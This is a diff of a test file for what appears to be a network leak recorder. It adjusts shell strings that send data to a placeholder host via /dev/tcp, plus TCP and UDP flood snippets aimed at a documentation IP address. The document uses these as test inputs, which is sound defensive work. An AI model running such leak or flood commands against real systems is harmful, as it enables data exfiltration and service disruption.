@@ -94,7 +94,7 @@ SHELL_LEAKS = {
     "unfinished": r"printf 'POST / HTTP/1.1\r\nHost: HOST\r\nContent-Length: 99\r\n\r\n@@' "
     ">/dev/tcp/HOST/80",
     "malformed": r"(printf 'GET / HTTP/1.1\r\nno header\r\n\r\n'; head -c 900000 /dev/zero; "
-    "echo @@) >/dev/tcp/HOST/80",
+    "echo @@) >f; cat f >/dev/tcp/HOST/80",
     "not-tls": r"printf '\x16\x03\x01\x00\x05hello @@' >/dev/tcp/HOST/443",
 }
 PYTHON_LEAKS = {
@@ -294,7 +294,10 @@ def test_closing_waits_for_every_byte_also_of_a_client_that_never_reads(online):
     ("flood", "why"),
     [
         ("socket.create_connection(to).sendall(bytes(80 << 20))", "more than its journal holds"),
-        ("held = [socket.create_connection(to) for _ in range(2100)]; time.sleep(1)", "held more"),
+        (
+            "held = [socket.create_connection(to) for _ in range(2100)]; held[-1].recv(1)",
+            "held more",
+        ),
         ("[udp.sendto(bytes(60_000), to) for _ in range(20_000)]", "faster than|journal holds"),
     ],
 )
@@ -302,7 +305,7 @@ def test_a_flood_neither_kills_the_recorder_nor_passes_for_innocence(online, flo
     with online() as visit:
         visit.sh(f"curl -s https://a.example/{TOKEN}")
         visit.python(f"""
-            import resource, socket, time
+            import resource, socket
             resource.setrlimit(resource.RLIMIT_NOFILE, (4096, 4096))
             to, udp = ("203.0.113.9", 9), socket.socket(type=socket.SOCK_DGRAM)
             {flood}
